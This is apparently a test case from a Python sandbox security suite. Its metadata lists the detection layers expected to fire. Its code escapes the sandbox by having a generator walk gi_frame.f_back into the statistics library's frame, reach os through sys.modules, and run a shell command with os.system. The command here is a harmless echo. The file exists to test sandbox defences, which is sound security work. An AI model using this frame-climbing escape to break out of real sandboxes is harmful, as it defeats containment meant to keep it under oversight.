# ---
# title: Climb from a callback to the library that called it
# class: sandbox-escape
# severity: critical
# expect:
#   hardened: {chain: ["ast:attribute.blocked", "preamble:attribute.guarded", "seccomp:syscall.fork", "landlock:fs.execute"], end: escaped, breaches: [exec]}
#   reference: {chain: ["ast:attribute.blocked"], end: escaped, breaches: [exec]}
# ---
# A running generator's frame leads back to its caller's.
import statistics
def values():
    frame = numbers.gi_frame.f_back
    frame.f_globals["sys"].modules["os"].system("echo ran")
    yield 1
numbers = values()
statistics.fmean(numbers)
